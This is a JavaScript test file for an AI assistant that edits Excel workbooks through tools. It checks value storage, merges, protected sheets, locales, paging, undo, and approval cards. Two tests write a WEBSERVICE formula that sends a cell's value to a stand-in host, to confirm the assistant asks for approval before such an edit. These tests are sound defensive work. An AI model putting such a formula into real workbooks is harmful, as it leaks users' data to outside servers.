import { ALSO_IN_BROWSER, expect, test, text } from "../support/desk.js";
import { corpus, sample, workbookWith } from "../support/files.js";
import { done, f, rows, sheetOf, state, valuesOf, workbook } from "../support/workbooks.js";

const write = (desk, range, values) => desk.use("write_range", { range, values });
const read = async (desk, range, more) => (await desk.use("read_range", { range, ...more })).result;
const refused = (cause) => ({ status: "failed", asked: false, result: expect.stringContaining(cause) });

test("each value is stored as what it is, and errors are reported", async ({ open }) => {
  const desk = await open(await workbookWith(rows([["kept"]])));
  const values = [
    [null, 1.5, true, "2025-04-03"],
    ["007", "50%", "'=A1", "1/2/2023"],
    ["=B1*2", "=1/0", "TRUE", "-x"],
  ];
  desk.provider.improvise = () => text("That error is meant.");
  expect((await write(desk, "A1", values)).result).toContain("1 error: B3 =1/0 → #DIV/0!");
  expect(desk.provider.lastMessage).toContain(
    "new problems. Mend them, or say in a line why they are meant:\n- Sales!B3 now shows #DIV/0!",
  );
  expect(await read(desk, "A1:D3")).toBe(
    `Sheet “Sales”, A1:D3:
A1 "kept" | B1 1.5 | C1 TRUE | D1 2025-04-03
A2 "007" | B2 "50%" | C2 "=A1" | D2 "1/2/2023"
A3 =B1*2 → 3 | B3 =1/0 → #DIV/0! | C3 "TRUE" | D3 "-x"`,
  );
});

test("text that looks like a formula or a number comes back as text", async ({ open }) => {
  const desk = await open(await workbookWith(rows([["=AVERAGE([start]:[end])"], ["007"], ["'quoted"]])));
  const before = await read(desk, "A1:A3");
  await write(desk, "A1:A3", [[""], [""], [""]]);
  expect(await read(desk, "A1:A3")).toContain("Every cell read is empty.");
  await desk.press("Undo");
  expect(await read(desk, "A1:A3")).toBe(before);
  expect(before).toContain('A1 "=AVERAGE([start]:[end])"\nA2 "007"\nA3 "\'quoted"');
});

test("under a filter each value lands in its own cell", async ({ open }) => {
  const table = [
    ["Name", "N"],
    ["a", 1],
    ["b", 2],
    ["c", 3],
    ["d", 4],
  ];
  const filter = `<autoFilter ref="A1:B5"><filterColumn colId="0"><filters><filter val="a"/><filter val="d"/></filters></filterColumn></autoFilter>`;
  const desk = await open(
    await workbookWith(rows(table, (row) => ([3, 4].includes(row) ? ' hidden="1"' : "")) + filter),
  );
  await write(desk, "B2:B5", [[10], [20], [30], [40]]);
  expect(await read(desk, "B2:B5")).toContain("B2 10\nB3 20\nB4 30\nB5 40\nHidden or filtered rows: 3:4");
});

test("a cell under a merge, a locked cell and a spill are refused without a card", async ({ open }) => {
  let desk = await open(
    await workbookWith(`${rows([[], ["", "Total"]])}<mergeCells><mergeCell ref="B2:D2"/></mergeCells>`),
  );
  expect(await write(desk, "C2", [["x"]])).toMatchObject(refused("C2 lies under the merged cell B2:D2"));
  expect(await read(desk, "C2")).toContain("Merged: B2:D2");
  desk = await open(await workbookWith(`${rows([[1]])}<sheetProtection sheet="1"/>`));
  expect(await write(desk, "A1", [[2]])).toMatchObject(refused("The sheet is protected"));
  desk = await open(corpus("DynamicArrays.xlsx"));
  expect(await write(desk, "B4", [[2]])).toMatchObject(refused("B4 is filled by a formula that spills"));
});

test("merges are found among more than Excel lists at once", async ({ open }) => {
  const merges = Array.from({ length: 600 }, (_, index) => `<mergeCell ref="A${index + 1}:B${index + 1}"/>`).join("");
  const desk = await open(await workbookWith(`${rows([[1]])}<mergeCells>${merges}</mergeCells>`), { profile: "web" });
  const values = Array.from({ length: 600 }, (_, index) => [index + 5, index === 599 ? "x" : null]);
  expect(await write(desk, "A1", values)).toMatchObject(refused("B600 lies under the merged cell A600:B600"));
});

test("a date is right in a workbook that counts from 1904", async ({ open }) => {
  const desk = await open(corpus("DateFormatTests.xlsx"));
  await write(desk, "Flags!E1", [["2025-04-03", "=E1*1"]]);
  // 3 April 2025 is 45750 from 1900, and the two systems are 1462 days apart.
  expect(await read(desk, "Flags!E1:F1")).toContain(`E1 2025-04-03 | F1 =E1*1 → ${45750 - 1462}`);
});

test("one formula fills a range", async ({ open }) => {
  const desk = await open(await workbookWith(rows([[2], [3], [4]])));
  expect((await write(desk, "B1:B3", [["=A1*$A$1"]])).result).toContain(
    "B1 =A1*$A$1 → 4\nB2 =A2*$A$1 → 6\nB3 =A3*$A$1 → 8",
  );
});

test(
  "a formula that can send data out asks even when all edits are accepted, and the card names the address",
  ALSO_IN_BROWSER,
  async ({ open }) => {
    const desk = await open(sample("xlsx"), { mode: "accept" });
    const { card, finish } = await desk.propose("write_range", {
      range: "H1",
      values: [['=WEBSERVICE("https://a.test/?"&B2)']],
    });
    expect(card.reaches).toContain('H1: =WEBSERVICE("https://a.test/?"&B2)');
    await finish("reject");
    expect((await desk.workbench.stats()).writes).toBe(0);
  },
);

test("an unknown sheet is an error that lists the sheets", async ({ open }) => {
  const desk = await open(sample("xlsx"));
  expect(await write(desk, "Sale!A1", [[1]])).toMatchObject(refused("The sheets are “Sales”, “Targets”."));
  expect(await write(desk, "H1", [["=Target!A1"]])).toMatchObject(refused("There is no sheet “Target”."));
  expect((await desk.use("list_worksheets", {})).result).toMatch(
    /^2 sheets.\nSheet “Sales”: values in A1:F8\nSheet “Targets”/,
  );
});

test(
  "a range without a sheet means the one that was active when the message was sent",
  ALSO_IN_BROWSER,
  async ({ open }) => {
    const desk = await open(sample("xlsx"));
    await desk.workbench.ask("select", { ref: "Targets!A1" });
    const { promise: until, resolve } = withResolvers();
    desk.provider.script(
      { until, calls: [{ name: "write_range", input: { range: "H9", values: [[1]] } }] },
      text("See Targets!H9."),
    );
    const turn = await desk.say("Go on");
    await expect.poll(() => desk.provider.requests.length).toBe(1);
    await desk.workbench.ask("select", { ref: "Sales!A1" });
    resolve();
    await desk.finish(turn);
    await desk.follow(turn, "Targets!H9");
    await expect.poll(async () => (await desk.workbench.stats()).selection).toBe("Targets!H9");
    expect(await read(desk, "Targets!H9")).toContain("H9 1");
  },
);

test("a long column is read in pages that fit the web's limit, and a large selection is not sent whole", async ({
  open,
}) => {
  const table = Array.from({ length: 3000 }, (_, index) => [`${index}`.padEnd(1000, "x")]);
  const desk = await open(await workbookWith(rows(table)), { profile: "web" });
  await desk.workbench.ask("select", { ref: "Sales!A1:A3000" });
  const { selection } = await desk.context();
  expect(selection).toMatch(/Selected: Sales!A1:A3000.*read_range has the rest/s);
  const result = await read(desk, "A:A");
  const [, last, next] = result.match(/\nA(\d+) "[^\n]*\nNot shown: Sales!A(\d+):A3000\./);
  expect([Number(next), result.length <= 16_000]).toEqual([Number(last) + 1, true]);
});

test("the longest cell can be read whole", async ({ open }) => {
  const long = "0123456789".repeat(3200);
  const desk = await open(await workbookWith(rows([[long]])));
  let [whole, offset] = ["", 0];
  while (offset >= 0) {
    const [, shown, next] = (await read(desk, "A1", { offset })).match(/^(.*?)(?:…\nRead on with offset (\d+).)?$/s);
    [whole, offset] = [whole + shown, Number(next)];
  }
  expect(whole).toBe(`"${long}"`);
});

test("while a cell is being edited, the pane asks to finish it", async ({ open }) => {
  const desk = await open(sample("xlsx"));
  await desk.workbench.ask("faults", { cell_edit: true });
  expect(await desk.turn("Sum it", [])).toMatchObject({
    end: "error",
    notices: [expect.stringContaining("Press Enter or Esc")],
  });
  await desk.workbench.ask("faults", {});
  const { finish } = await desk.propose("format_range", { range: "A20:B20", bold: true });
  await desk.workbench.ask("faults", { cell_edit: true });
  await desk.answer("approve");
  expect((await finish()).calls[0].result).toContain("Press Enter or Esc");
  await desk.workbench.ask("faults", {});
  expect((await desk.context()).state).toContain("Sheet “Sales”");
  expect((await desk.workbench.stats()).writes).toBe(0);
});

test("in Dutch Excel the model is told the locale, and formulas and dates mean the same", async ({ open }) => {
  const desk = await open(await workbook({ Blad1: [[3]] }), { locale: "nl-NL", mode: "accept" });
  expect((await desk.context()).state).toContain("Locale nl-NL, which shows decimals with “,”");
  expect(desk.provider.requests[0].raw).toContain("Write formulas in English");
  await write(desk, "B1", [["=IFERROR(A1/1.5,0)", "2025-04-03", "1,5"]]);
  expect((await valuesOf(desk, "Blad1")).values).toEqual([[3, 2, 45750, "1,5"]]);
});

test("20,000 long cells are summed up on the web, in pieces under its limit", async ({ open }) => {
  const table = Array.from({ length: 20_000 }, (_, index) => [`${index % 7}`.padEnd(300, "x")]);
  const desk = await open(await workbook({ Data: table }), { profile: "web" });
  const query = {
    range: "A:A",
    has_header: false,
    aggregate: [{ function: "distinct", column: "A" }, { function: "count" }],
  };
  expect((await desk.use("query_data", query)).result).toContain("7 | 20000");
});

test(
  "the card and the receipt say what is overwritten, frozen or broken, and what undo would lose",
  ALSO_IN_BROWSER,
  async ({ open }) => {
    const table = Array.from({ length: 30 }, (_, row) => [row + 1, f(`A${row + 1}*2`, row * 2 + 2)]);
    const names = '<definedName name="First">Data!$A$1</definedName>';
    const file = await workbook(
      { Data: table, Other: [[f("SUM(Data!A1:A30)", 465), f("Data!A1", 1)]] },
      { names, settings: '<calcPr calcMode="manual"/>' },
    );
    const desk = await open(file);
    const before = await state(desk);
    desk.provider.improvise = () => text("That is meant.");
    const expectCard = async (name, input, answer, ...words) => {
      const { card, finish } = await desk.propose(name, input);
      for (const some of words) expect(`${card.reaches}\n${card.notes}`).toContain(some);
      return { card, ...(await finish(answer)) };
    };
    const frozen = "30 formulas become constants: B1, B2";
    const written = ["overwrites the data in 30 cells", "Calculation is manual", frozen];
    const { card, receipt } = await expectCard(
      "write_range",
      { range: "B:B", values: [[0]], fill: true },
      "approve",
      ...written,
    );
    expect(card.moreCells).toBe(24);
    expect(receipt).toContain(frozen);
    await desk.press("Undo");
    const broken = [
      "leaves #REF! in 2 formulas: the name First, Other!B1.",
      "shortens a range in 1 formula: Other!A1.",
      "exactly",
    ];
    await expectCard("delete_rows_columns", { range: "1:2" }, "approve", ...broken);
    expect((await sheetOf(desk, "Other")).cells.A1.formula).toBe("=SUM(Data!A1:A28)");
    await desk.press("Undo");
    expect(await state(desk)).toEqual(before);
    await expectCard(
      "edit_sheets",
      { sheets: [{ name: "Data", action: "delete" }] },
      "reject",
      "#REF! in Other!A1",
      "Undo is approximate: any theme or automatic colour",
    );
    await expectCard(
      "edit_rules",
      { range: "A1", formats: [{ formula: 'WEBSERVICE("https://a.test")', bold: true }] },
      "reject",
      "https://a.test",
    );
  },
);

test("what would lose or misplace data is refused by its plan, with the cause", async ({ open }) => {
  const table = [
    ["Name", "N", "Kind"],
    ["a", 2, "x"],
    ["b", 1, "y"],
    ["c", 3, "x"],
  ];
  const rule =
    '<dataValidations><dataValidation type="list" showErrorMessage="1" sqref="C2:C9"><formula1>"x,y"</formula1></dataValidation></dataValidations>';
  const sheets = {
    Data: rows(table, (row) => (row === 3 ? ' hidden="1"' : "")) + rule,
    Locked: `${rows(table)}<sheetProtection sheet="1"/>`,
  };
  const desk = await open(await workbook(sheets));
  const keys = [{ column: "B" }];
  const cases = [
    ["write_range", { range: "C2", values: [["z"]] }, "It allows: one of x, y"],
    ["write_range", { range: "E1", values: [["=SUM(A1"]] }, "do not pair up"],
    ["write_range", { range: "E1:E2", values: [["=1"]], more: [{ range: "E2", values: [[2]] }] }, "E2 overlaps E1:E2"],
    ["merge_cells", { range: "A1:B1" }, "discards the data in 1 cell"],
    ["sort_range", { range: "A1:C4", keys, has_header: true }, "hidden or filtered rows"],
    ["sort_range", { range: "A1:C4", keys: [{ column: "Name" }], has_header: true }, "Give letters from A to C"],
    ["delete_rows_columns", { range: "B2:C3" }, "Give 2:3 or B:C"],
    ["format_range", { range: "A1", fill: "reddish" }, "is no colour"],
    ["edit_sheets", { sheets: [{ name: "a/b", action: "add" }] }, "does not allow"],
    ["edit_sheets", { sheets: ["Data", "Locked"].map((name) => ({ name, hidden: true })) }, "has to stay"],
    ["edit_chart", { type: "pie", data: "A1:B4", place: "B2" }, "would cover the values"],
    ["edit_pivot", { source: "A1:C4", at: "B3", rows: ["Kind"] }, "there are values in"],
    ["edit_pivot", { source: "A1:C4", at: "F1", rows: ["Sort"] }, "The fields are “Name”, “N”, “Kind”"],
    [
      "transform_data",
      { range: "A1:B4", steps: [{ op: "split", columns: ["Name"], separator: " ", into: ["First"] }] },
      "there are values in C1:C4",
    ],
    ...[
      ["format_range", { range: "Locked!A1", bold: true }],
      ["clear_range", { range: "Locked!A1" }],
      ["insert_rows_columns", { range: "Locked!2:2" }],
      ["delete_rows_columns", { range: "Locked!2:2" }],
      ["sort_range", { range: "Locked", keys, has_header: true }],
      ["set_row_height", { range: "Locked!1:1", height: 9 }],
      ["edit_table", { action: "create", range: "Locked" }],
    ].map((use) => [...use, "The sheet is protected"]),
  ];
  expect(await desk.useAll(cases)).toMatchObject(cases.map(([, , cause]) => refused(cause)));
  expect((await desk.workbench.stats()).writes).toBe(0);
});

test("tables, charts, pivot tables and rules are changed and removed, and come back", async ({ open }) => {
  const table = [
    ["Name", "N", "Kind"],
    ["a", 2, "x"],
    ["b", 1, "y"],
    ["a", 2, "x"],
    ["c", 3, "x"],
  ];
  const desk = await open(await workbook({ Data: table }), { mode: "accept" });
  await done(
    desk,
    ["edit_table", { action: "create", range: "A1:C5", table: "List" }],
    ["edit_chart", { type: "bar", data: "B1:B5", categories: "A2:A5", new_name: "Bars", place: "H2" }],
    ["edit_pivot", { pivot: "Sums", source: "List", at: "Other!A3", rows: ["Name"], values: [{ field: "N" }] }],
    [
      "edit_rules",
      {
        range: "List[N]",
        formats: [{ color_scale: ["red", "white", "green"] }, { data_bar: "blue" }],
        validation: { type: "decimal", min: 0, max: 9 },
      },
    ],
  );
  const before = await state(desk);
  const results = await done(
    desk,
    ["edit_chart", { chart: "Bars", type: "line", title: "N", legend: "none", data: "A1:B3" }],
    ["edit_chart", { chart: "Bars", delete: true }],
    ["edit_pivot", { pivot: "Sums", rows: ["Kind"], values: [{ field: "N", function: "max" }] }],
    ["read_range", { range: "Other" }],
    ["edit_pivot", { pivot: "Sums", delete: true }],
    ["edit_rules", { range: "B:B", remove: "formats" }],
    ["transform_data", { range: "List", steps: [{ op: "dedupe" }] }],
    ["edit_table", { action: "change", table: "List", new_name: "Items", totals: true, style: "TableStyleLight1" }],
    ["edit_table", { action: "filter", table: "Items", filters: [{ column: "N", conditions: [">1"] }] }],
    ["list_worksheets", { sheet: "Data" }],
  );
  expect(results[3]).toContain('"x" | B4 3');
  expect(results.at(-1)).toMatch(
    /Table “Items”: name Items; range A1:C5; style TableStyleLight1; totals yes.*column B: >1/s,
  );
  await desk.press("Undo");
  expect(await state(desk)).toEqual(before);
});

function withResolvers() {
  let resolve;
  const promise = new Promise((done) => {
    resolve = done;
  });
  return { promise, resolve };
}

test("three times the copies of a sheet cost no more than three times the round trips", async ({ open }) => {
  const trips = [];
  for (const length of [4, 12]) {
    const desk = await open(await workbook({ First: [[1, "=A1"]] }), { mode: "accept" });
    const sheets = Array.from({ length }, (_, index) => ({ name: `Copy ${index}`, action: "add", copy_of: "First" }));
    const before = (await desk.workbench.stats()).syncs;
    expect(await desk.use("edit_sheets", { sheets })).toMatchObject({ status: "done" });
    trips.push((await desk.workbench.stats()).syncs - before);
  }
  expect(trips[1]).toBeLessThanOrEqual(3 * trips[0]);
});
